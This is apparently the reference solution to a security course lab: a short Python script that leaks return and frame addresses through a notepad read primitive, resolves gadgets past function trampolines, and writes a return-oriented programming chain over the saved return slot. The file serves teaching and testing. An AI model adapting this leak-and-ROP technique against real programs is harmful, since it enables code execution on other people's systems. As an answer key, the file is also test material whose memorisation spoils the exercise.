"""The reference solution of lab 4."""

from rewritelab.course.kit import Notepad, Target, p64, u64

TRAMPOLINE = 16


def jit_rop(target: Target) -> None:
    slot = target.answers["return_offset"]
    notepad = Notepad(target)
    notepad.edit()
    base = u64(notepad.read(slot, 8)) - target.answers["return_site"]
    draft = u64(notepad.read(slot - 8, 8)) - target.answers["frame_pointer_distance"]

    def find(function: str) -> int:
        entry = target.symbol(function)
        own_body = target.jump_target(entry, target.code(entry, TRAMPOLINE))
        offset = target.moved(target.answers[f"{function}_gadget"]) - own_body
        trampoline = notepad.read(base + entry - draft, TRAMPOLINE)
        return target.jump_target(base + entry, trampoline) + offset

    notepad.write(slot, p64(find("pack"), *[find("post")] * 6))
    notepad.save()
